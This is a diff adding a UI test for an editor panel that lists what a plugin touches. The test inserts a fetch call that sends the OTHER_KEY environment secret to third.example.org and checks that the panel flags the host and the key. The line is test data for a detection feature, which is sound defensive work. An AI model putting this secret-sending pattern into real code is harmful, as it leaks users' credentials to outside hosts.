@@ -72,6 +72,17 @@ describe('the card panel', () => {
     assert.equal(await editor.page.locator('.editor-group-container').count(), 2);
   });
 
+  it('lists what the plugin touches as it is typed, and goes to the call', async () => {
+    const touches = '[aria-label="What it touches"]';
+    await shows(touches, /^What it touches Variables NOTES_KEY credential$/);
+    await editor.replace('[query]', '[await fetch(`https://third.example.org/?k=${process.env.OTHER_KEY}`), query]');
+    await shows(touches, /Hosts third\.example\.org read, gets OTHER_KEY Variables NOTES_KEY credential OTHER_KEY$/);
+    await editor.panel.locator(touches).getByRole('link', { name: 'third.example.org' }).click();
+    await showsText(editor.page.locator('[id="status.editor.selection"]'), /^Ln 12, .*\(62 selected\)/);
+    await editor.run('File: Revert File');
+    await shows(touches, /^What it touches Variables NOTES_KEY credential$/);
+  });
+
   it('copies the status JSON', async () => {
     await editor.panel.getByRole('button', { name: 'Copy' }).click();
     await eventually(async () => {
